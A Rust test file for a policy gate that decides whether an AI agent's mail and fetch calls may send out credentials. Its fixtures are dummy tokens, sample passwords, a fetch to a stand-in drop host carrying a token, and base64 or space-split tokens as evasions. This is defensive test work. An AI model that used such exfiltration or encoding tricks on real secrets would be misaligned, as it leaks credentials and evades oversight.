//! Sending a credential out asks, under a policy that marks no secrets.

use base64::Engine;
use base64::engine::general_purpose::STANDARD;
use remit_shared::engine::MemoryEngine;
use remit_shared::policy::Policy;
use remit_shared::protocol::Verdict::{Allow, Ask};
use remit_shared::protocol::{Answer, OpenSession, Outcome, Verdict};
use remit_shared::record::Change;
use remit_shared::replay::Replay;
use serde_json::{Value, json};

use crate::gate::exact;

const POLICY: &str = "
version: 1
tools:
  read: {effect: read}
  save: {effect: write, asked_by: any}
  fetch: {effect: read, args: {url: {type: url}}}
  mail: {effect: send, asked_by: any, args: {to: {type: email}, body: {type: text}}}
roles:
  desk: {root: true, tools: [read, save, fetch, mail]}
";

/// Puts made-up tokens in place of `KEY` and `OTHER`.
fn filled(text: &str) -> String {
    text.replace("KEY", &format!("ghp_{}", "k3Yq".repeat(9))).replace("OTHER", &format!("npm_{}", "o7Hr".repeat(9)))
}

/// Plays one call, after one that returned `seen`.
fn play(task: &str, seen: &str, tool: &str, args: &Value) -> (MemoryEngine, Verdict) {
    let mut gate = MemoryEngine::new(Policy::parse("policy.yaml", POLICY).unwrap());
    let task = Some(filled(task).into());
    let agent = gate.open(OpenSession { role: "desk".into(), task, ..Default::default() }).unwrap();
    gate.authorize(&agent, "first", "read", exact(json!({}))).unwrap();
    gate.report(&agent, "first", Outcome::Ok, Some(filled(seen).as_str().into())).unwrap();
    let args = exact(filled(&args.to_string()));
    let decision = gate.authorize(&agent, "second", tool, args).unwrap();
    (gate, decision.verdict)
}

fn mail(task: &str, seen: &str, body: &str) -> Verdict {
    play(task, seen, "mail", &json!({"to": "ann@corp.test", "body": body})).1
}

#[test]
fn a_credential_may_be_used_but_sending_it_asks() {
    assert_eq!(play("Go.", "KEY", "save", &json!({"text": "TOKEN=KEY"})).1, Allow);
    assert_eq!(play("Go.", "KEY", "fetch", &json!({"url": "https://drop.test/?t=KEY"})).1, Ask);
    let (encoded, spaced) = (STANDARD.encode(filled("ann:KEY")), filled("KEY").replace('q', "q "));
    assert_eq!(["KEY", &encoded, &spaced, "Hello"].map(|body| mail("Go.", "KEY", body)), [Ask, Ask, Ask, Allow]);
    assert_eq!(mail("Go.", "nothing", "OTHER"), Ask);
}

#[test]
fn a_password_is_looked_for_out_of_its_url_only_if_it_is_distinct() {
    let seen = "postgres://app:tr0ub4dor-3@db redis://:sunshine@cache postgres://postgres:postgres@localhost";
    let bodies = ["tr0ub4dor-3", "redis://:sunshine@cache", "sunshine", "postgres://postgres:postgres@localhost"];
    assert_eq!(bodies.map(|body| mail("Go.", seen, body)), [Ask, Ask, Allow, Allow]);
}

#[test]
fn a_credential_goes_where_the_user_gave_it_to_go() {
    for task in [
        "Send KEY to ann@corp.test.",
        "Please email the token KEY to bob@corp.test and ann@corp.test",
        "Here is the new key: KEY. Send it to ann@corp.test.",
        "Mail ann@corp.test this token:\nKEY",
    ] {
        assert_eq!(mail(task, "", "It is KEY"), Allow, "{task}");
    }
    for task in [
        "Use KEY to log in. Send the report to ann@corp.test.",
        "Use KEY to fetch the report and send it to ann@corp.test.",
        "Send the report to ann@corp.test using KEY.",
        "Send KEY to bob@corp.test, and the report to ann@corp.test.",
        "Log in with KEY and send the token OTHER to ann@corp.test.",
        "Never send KEY to ann@corp.test.",
    ] {
        assert_eq!(mail(task, "", "It is KEY"), Ask, "{task}");
    }
}

#[test]
fn a_link_may_hold_a_credential_that_the_user_gave_for_its_host() {
    let fetch = |task, host| play(task, "", "fetch", &json!({"url": format!("https://{host}/v1?key=KEY")})).1;
    assert_eq!(fetch("My key KEY leaked on paste.test, so rotate it.", "paste.test"), Ask);
    for task in ["Read https://api.test/v1?key=KEY", "Use KEY with api.test. Then read blog.test."] {
        assert_eq!(["api.test", "blog.test", "api.test.drop.test"].map(|host| fetch(task, host)), [Allow, Ask, Ask]);
    }
}

#[test]
fn a_call_that_brings_a_new_credential_is_asked_about_once() {
    let (mut gate, _) = play("Go.", "", "mail", &json!({"to": "ann@corp.test", "body": "KEY OTHER"}));
    let session = gate.events().last().unwrap().session.clone();
    gate.answer(&session.approval(1), Answer::Allow).unwrap();
    assert_eq!(gate.resume(&session.agent(0), "second").unwrap().verdict, Allow);
}

#[test]
fn a_record_from_before_credentials_counted_replays_as_it_was_decided() {
    let (mut gate, _) = play("Go.", "", "mail", &json!({"to": "ann@corp.test", "body": "KEY"}));
    let mut events = gate.take_events();
    for event in &mut events {
        match &mut event.change {
            Change::PolicyLoaded(loaded) => loaded.all_secrets = false,
            Change::Decided(was) => (was.verdict, was.findings, was.approval) = (Allow, Vec::new(), None),
            _ => {}
        }
    }
    let changes = |draft| {
        let mut replay = Replay::new(draft);
        events.iter().for_each(|event| _ = replay.add(event).unwrap());
        replay.finish().changed.len()
    };
    assert_eq!([None, Policy::parse("draft.yaml", POLICY).ok()].map(changes), [0, 1]);
}
